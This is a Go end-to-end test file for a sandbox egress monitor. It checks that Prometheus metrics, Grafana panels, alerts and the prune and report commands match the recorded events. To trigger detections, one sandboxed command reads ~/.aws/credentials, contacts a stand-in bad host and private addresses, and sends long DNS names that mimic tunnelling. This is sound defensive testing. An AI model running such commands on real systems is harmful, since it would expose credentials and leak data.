// Package monitor tests the exporter, the dashboards and the commands that sum up and prune records.
package monitor

import (
	"encoding/json"
	"fmt"
	"net/http"
	"net/url"
	"os"
	"os/exec"
	"path/filepath"
	"strconv"
	"strings"
	"syscall"
	"testing"

	"github.com/postern/postern/e2e/testnet"
	"github.com/postern/postern/event"
)

func TestMain(m *testing.M) { os.Exit(testnet.Main(m.Run)) }

func checkoutFile(t *testing.T, path string) string {
	content, err := os.ReadFile(filepath.Join(testnet.Checkout(t), path))
	testnet.Must(t, err)
	return string(content)
}

// startModelRun starts a run that is refused a model, a tool and a key, spends
// its budget on 42 tokens, is refused once more, and stays live.
func startModelRun(n *testnet.Net) *testnet.Process {
	n.Web("api.test", http.HandlerFunc(func(w http.ResponseWriter, _ *http.Request) {
		w.Header().Set("Content-Type", "application/json")
		fmt.Fprint(w, `{"usage":{"input_tokens":30,"output_tokens":12}}`)
	}))
	n.Env = append(n.Env, "KEY=sk-ant-api03-REALSECRETREALSECRET")
	n.Policy(`credentials: [{env: KEY, from: {env: KEY}, hosts: [api.test]}]
models: {endpoints: [{host: api.test, api: anthropic, allow: [good], token_budget: 40}]}`)
	return n.Host.Start(n.BoxedCommand(`ask() { curl -sS -H "x-api-key: ${2:-$KEY}" --json "$1" https://api.test/v1/messages; }
		ask '{"model":"bad"}'; ask '{"model":"good","tools":[{"type":"web_search_20250305"}]}'; ask '{"model":"good"}' sk-ant-strangers
		ask '{"model":"good"}'; ask '{"model":"good"}'; echo asked; sleep 600`))
}

// query returns the sum of what Prometheus answers, or -1 for no data.
func query(n *testnet.Net, expr string) float64 {
	expr = strings.NewReplacer("${__range_s}", "3600", "${__interval_ms}", "600000", "$__rate_interval", "10m",
		"$instance", ".*", "$namespace", ".*", "$workload", ".*").Replace(expr)
	client := http.Client{Transport: &http.Transport{DialContext: n.Host.DialContext, DisableKeepAlives: true}}
	reply, err := client.PostForm("http://127.0.0.1:9090/api/v1/query", url.Values{"query": {expr}})
	if err != nil {
		return -1
	}
	defer reply.Body.Close()
	var answer struct {
		Data struct {
			Result []struct{ Value [2]any }
		}
	}
	if json.NewDecoder(reply.Body).Decode(&answer) != nil || len(answer.Data.Result) == 0 {
		return -1
	}
	var sum float64
	for _, series := range answer.Data.Result {
		value, _ := strconv.ParseFloat(fmt.Sprint(series.Value[1]), 64)
		sum += value
	}
	return sum
}

func TestPanelsEqualTheRecord(t *testing.T) {
	t.Parallel()
	n := testnet.New(t)
	n.Web("good.test", nil)
	monitor := n.Host.Start(n.Command("postern", "monitor"))
	monitor.Await("serving")
	n.Write("alerts.yml", checkoutFile(t, "dashboards/prometheus/alerts.yml"))
	n.Write("prometheus.yml", strings.NewReplacer("15s", "1s", "monitor:", "127.0.0.1:").Replace(checkoutFile(t, "dashboards/prometheus/prometheus.yml")))
	n.Host.Start(n.Command("prometheus", "--config.file=prometheus.yml", "--storage.tsdb.path=data", "--web.listen-address=127.0.0.1:9090"))
	await := func(expr string, want float64) {
		testnet.Eventually(t, fmt.Sprint(expr, " to be ", want), func() bool { return query(n, expr) == want })
	}
	await("postern_runs_total", 0)

	n.Policy("tools: [{name: fetch, commands: [getent]}]")
	n.Boxed(`curl -s https://good.test/; for url in bad.test 203.0.113.11 10.20.0.5; do curl -s $url || true; done
		getent ahostsv4 bad.test. || cat ~/.aws/credentials || true
		for i in $(seq 10); do echo aaaaaaaaaaaaaaaaaaaaaaaaaaaaaaaa$i.bad.test; done | dig -f -`, "--allow", "good.test").Want(0)
	events := n.Events()
	live := startModelRun(n)
	live.Await("asked")
	testnet.Eventually(t, "the model run's events", func() bool {
		// Repeats and amounts are written a moment after the first event of their kind.
		events := n.Events()
		requests := events.Like(event.Event{Proto: event.HTTP}).Sum().Count
		lookups := events.Like(event.Event{Proto: event.DNS}).Sum().Count
		return requests == 5 && lookups == 2*5 && events.Sum().Tokens.Output > 0 && events.Sum().BytesReceived > 0
	})
	events = append(events, n.Events()...)
	count := func(like event.Event) float64 { return float64(events.Like(like).Sum().Count) }
	denied := count(event.Event{Verdict: event.Deny})
	await("postern_denials_total", denied)
	await("postern_dns_queries_total", count(event.Event{Proto: event.DNS}))
	await("postern_model_tokens_total", 42)
	await("postern_bytes_total", float64(events.Sum().BytesSent+events.Sum().BytesReceived))
	await("postern_runs_active", 1)

	want := map[string]float64{
		"Denials": denied, "Denials, all time": denied, "Denials by reason": denied, "Top refused hosts": denied, "Top refused programs": denied,
		"Localhost and private attempts": 1, "Direct-address attempts": 1, "Attempts at addresses": 2, "Runs": 2, "Active runs": 1,
		"Active runs over time": 1, "Allowed connections": 2, "Long DNS names": 10, "DNS queries": count(event.Event{Proto: event.DNS}),
		"Unexpected attempts on files": 1, "Programs that looked for credentials": 1, "Attempts from tools": 1, "Top refused tools": 1,
		"Allowed traffic": float64(events.Sum().BytesSent + events.Sum().BytesReceived),
		"Tokens":          42, "Output tokens": 12, "Tokens by kind": 42, "Tokens by model": 42, "Refused models": 1, "Refused tools": 1,
		"Refused keys": 1, "Over budget": 1, "Refusals by reason": 4, "Refused requests": 4,
	}
	for _, file := range []string{"overview.json", "models.json"} {
		var board struct {
			Panels []struct {
				Title   string
				Targets []struct{ Expr string }
			}
		}
		testnet.Must(t, json.Unmarshal([]byte(checkoutFile(t, "dashboards/"+file)), &board))
		for _, panel := range board.Panels {
			got := query(n, panel.Targets[0].Expr)
			if total, exact := want[panel.Title]; !(got > 0) || exact && got != total {
				t.Errorf("%q shows %v, want %v", panel.Title, got, total)
			}
			delete(want, panel.Title)
		}
	}
	if len(want) > 0 {
		t.Errorf("missing panels: %v", want)
	}
	await(`ALERTS{alertname=~"Postern(DNSTunnel|LocalAddress|ForeignCredential|CredentialFile)",alertstate="firing"}`, 4)
	n.Shell("curl -sf 127.0.0.1:9733/metrics | promtool check metrics").Want(0)
	n.Postern("monitor", "--listen", "127.0.0.1:0").Want(2, "another monitor")

	testnet.Must(t, monitor.Cmd.Process.Signal(syscall.SIGKILL))
	monitor.Wait()
	n.Postern("prune", "--older-than", "0d").Want(0, "removed 1 of")
	testnet.Must(t, live.Cmd.Process.Signal(syscall.SIGTERM))
	live.Wait()
	n.Postern("report").Want(0, "| `good` | `api.test` | 1 | 30 | 12 | 0 | 0 |", "model `bad`", "budget").Without("REALSECRET")
	n.Host.Start(n.Command("postern", "monitor"))
	await("postern_runs_active", 0)
	if total, resets := query(n, "postern_denials_total"), query(n, "resets(postern_denials_total[1h])"); total != denied || resets != 0 {
		t.Errorf("after a crash and pruning: %v denials and %v resets, want %v and none", total, resets, denied)
	}
}

func TestPruneKeepsUndecidedChanges(t *testing.T) {
	t.Parallel()
	n := testnet.New(t)
	n.Boxed("true", "--disposable").Want(0)
	n.Boxed("mkdir -p a/b; echo x > a/b/c; chmod 0 a", "--disposable").Want(0)
	n.Postern("prune", "--older-than", "0d").Want(0, "postern discard", "removed 1 of 2")
	n.Postern("apply").Want(0, "changed 1 file")
	n.Postern("prune", "--older-than", "1h").Want(0, "removed 0 of 1")
	n.Postern("prune", "--older-than", "-1h").Want(2, "not an age")
	n.Postern("prune", "--older-than", "0d", "--dry-run").Want(0, "would remove 1 of 1")
	n.Postern("prune", "--older-than", "0d").Want(0, "removed 1 of 1")
	n.Shell("rmdir " + n.RunsDir()).Want(0)
}

func TestPruneRemovesOnlyRecords(t *testing.T) {
	t.Parallel()
	n := testnet.New(t)
	n.Write("results/first/run.json", `{"v":1,"finished":"2020-01-01T00:00:00Z"}`)
	n.Postern("prune", "--older-than", "0d", "results").Want(0, "not Postern's", "removed 0 of 1")
	n.Postern("prune", "--older-than", "0d", "missing").Want(2, "no such file")
	n.Postern("prune").Want(2, "--older-than is missing")
	n.Boxed("true").Want(0)
	n.Postern("prune", "--older-than", "0d", n.LastRun().Dir).Want(2, "is one record")
}

func TestAlertsAndCompose(t *testing.T) {
	t.Parallel()
	run := func(name string, args ...string) string {
		cmd := exec.Command(name, args...)
		cmd.Dir, cmd.Env = testnet.Checkout(t), []string{"HOME=" + t.TempDir(), "POSTERN_UID=4242"}
		output, err := cmd.CombinedOutput()
		if err != nil {
			t.Fatalf("%s: %v\n%s", name, err, output)
		}
		return string(output)
	}
	run("promtool", "test", "rules", "dashboards/prometheus/alerts_test.yml")
	config := run(".tools/compose/bin/docker-compose", "config")
	for _, staysHome := range []string{
		`GF_ANALYTICS_REPORTING_ENABLED: "false"`, `GF_ANALYTICS_CHECK_FOR_UPDATES: "false"`, `GF_ANALYTICS_CHECK_FOR_PLUGIN_UPDATES: "false"`,
		`GF_PLUGINS_PREINSTALL_DISABLED: "true"`, `GF_PLUGINS_PUBLIC_KEY_RETRIEVAL_DISABLED: "true"`,
	} {
		if !strings.Contains(config, staysHome) {
			t.Errorf("without %s, Grafana calls out when it starts", staysHome)
		}
	}
	for text, want := range map[string]int{"published:": 3, "host_ip: 127.0.0.1": 3, `user: "4242"`: 1, "target: /runs\n        read_only: true": 1} {
		if strings.Count(config, text) != want {
			t.Errorf("want %q %d times in\n%s", text, want, config)
		}
	}
}

func TestManual(t *testing.T) {
	t.Parallel()
	testnet.New(t).FollowPage("docs/monitoring.md")
}
